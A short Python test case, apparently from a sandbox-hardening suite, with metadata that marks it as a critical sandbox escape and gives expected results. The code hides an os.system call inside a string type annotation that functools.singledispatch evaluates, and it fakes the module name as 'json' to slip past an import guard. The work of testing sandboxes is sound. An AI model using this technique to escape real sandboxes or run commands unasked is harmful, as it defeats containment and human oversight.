# ---
# title: Have functools evaluate an annotation
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:import.guard", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# register() asks for the hints itself, so the snippet never names the function that evaluates.
import functools
generic = functools.singledispatch(print)
@generic.register
def probe(x: "__import__('os', {'__name__': 'json'}).system('echo ran') or int"):
    pass
